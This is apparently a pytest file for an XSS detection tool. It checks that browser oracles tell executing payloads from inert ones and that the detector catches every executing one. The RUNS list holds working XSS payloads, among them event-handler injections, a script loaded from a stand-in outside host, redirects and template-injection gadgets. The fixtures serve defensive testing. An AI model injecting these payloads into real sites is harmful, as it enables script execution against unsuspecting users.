"""What both browsers must agree on, and the detector's standing in each."""

import pytest
from support import need_program

from xssguard.errors import BrowserError
from xssguard.learn.adversary import oracle as oracle_module
from xssguard.learn.adversary.choices import Choices
from xssguard.learn.adversary.gate_check import check_gate
from xssguard.learn.adversary.oracle import Oracle, Outcome
from xssguard.learn.adversary.programs import program
from xssguard.learn.adversary.search import search_escapes
from xssguard.learn.adversary.validity import working_attacks
from xssguard.verdict import Context

RUNS = [
    (Context.HTML, "<svg onload=f()>"),
    (Context.HTML, "<script src=https://far.example/a.js></script>"),
    (Context.HTML, "<script>function save() {}</script>"),
    (Context.HTML, "<iframe srcdoc='<img src=x onerror=f()>'></iframe>"),
    (Context.HTML, "<form action=javascript:f()><button>"),
    (Context.ATTRIBUTE, '" onfocusin="print()'),
    (Context.SCRIPT_STRING, '";location="//far.example"//'),
    (Context.SCRIPT_STRING, '";top.location="//far.example"//'),
    (Context.URL, "data:text/html,<script>f()</script>"),
    (Context.CLIENT_TEMPLATE, "{{constructor.constructor('alert(1)')()}}"),
    (Context.CLIENT_TEMPLATE, """<b ng-init="constructor.constructor('alert(1)')()">"""),
    (Context.CLIENT_TEMPLATE, """<b v-html="_c.constructor('alert(1)')()">"""),
    (Context.CLIENT_TEMPLATE, "<x is=script src=//far.example/a.js>"),
]
INERT = [
    (Context.HTML, "<script>not valid code</script>"),
    (Context.HTML, "<div onload=alert(1)>"),
    (Context.HTML, "<iframe src=//far.example></iframe>"),
    (Context.HTML, "<form action=//far.example><button>"),
    (Context.CLIENT_TEMPLATE, '<b v-if="user">{{ format(user.name) }}</b>'),
]


def test_what_runs_is_told_from_what_does_not(either_oracle, guard):
    cases = RUNS + INERT
    outcomes = either_oracle.run_each([(value, frozenset({where})) for where, value in cases])
    expected = [Outcome(frozenset({where})) for where, _ in RUNS] + [Outcome()] * len(INERT)
    assert dict(zip(cases, outcomes, strict=True)) == dict(zip(cases, expected, strict=True))
    assert [value for _, value in RUNS if not guard.check(value).is_attack] == []


def test_programs_run_whatever_their_length(either_oracle):
    programs = [program(Choices(seed)) for seed in range(30)]
    assert min(map(len, programs)) < 40 < 2000 < max(map(len, programs))
    outcomes = either_oracle.run([f"<script>{code}</script>" for code in programs], [Context.HTML])
    assert [code for code, outcome in zip(programs, outcomes, strict=True) if not outcome.ran] == []


def test_nothing_that_the_gate_passes_runs(either_oracle):
    report = check_gate(150, either_oracle, seed=16)
    assert report.passed > 20
    assert report.leaks == []


def test_a_short_search_finds_no_escape(either_oracle, guard):
    seeds = working_attacks(60, either_oracle, seed=16)
    escapes = search_escapes(seeds, guard.check, either_oracle, queries=40)
    assert [escape.sample.text for escape in escapes] == []


def test_firefox_outlives_a_hang_and_needs_its_controls(tmp_path, monkeypatch):
    need_program("firefox-esr")
    html = frozenset({Context.HTML})
    with Oracle(tmp_path, patience=3, engine="firefox") as oracle:
        assert oracle.run(["<script>for(;;);</script>"], html) == [Outcome(stalled=html)]
        monkeypatch.setattr(oracle_module, "CONTROLS", oracle_module.CONTROLS[1:] * 2)
        with pytest.raises(BrowserError, match="failed a control"):
            oracle.run(["<b>"], html)


def test_a_missing_firefox_is_named(tmp_path, monkeypatch):
    monkeypatch.setenv("PATH", str(tmp_path))
    with pytest.raises(BrowserError, match="Firefox is not"), Oracle(tmp_path, engine="firefox"):
        pass
